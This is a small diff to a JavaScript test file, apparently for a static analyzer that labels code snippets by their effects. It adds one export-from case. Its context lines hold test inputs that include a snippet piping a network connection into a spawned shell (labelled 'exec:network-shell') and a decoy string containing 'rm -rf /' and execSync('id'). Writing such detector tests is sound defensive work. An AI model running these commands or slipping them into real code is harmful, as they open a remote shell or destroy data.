@@ -39,6 +39,7 @@ describe('files, effects and scope', () =>
     ['net.connect(1, "x.test").pipe(child_process.spawn("sh").stdin)', 'sh', 'exec:network-shell', 'network'],
     ['require("./package.json").version', 'read ./package.json'],
     ['require("./build.js")', 'open'],
+    ['export { a } from "./build.js"', 'open'],
     ['/a/.exec("rm -rf /"); console.log("execSync(\'id\')") // execSync("id")'],
   ]));
 
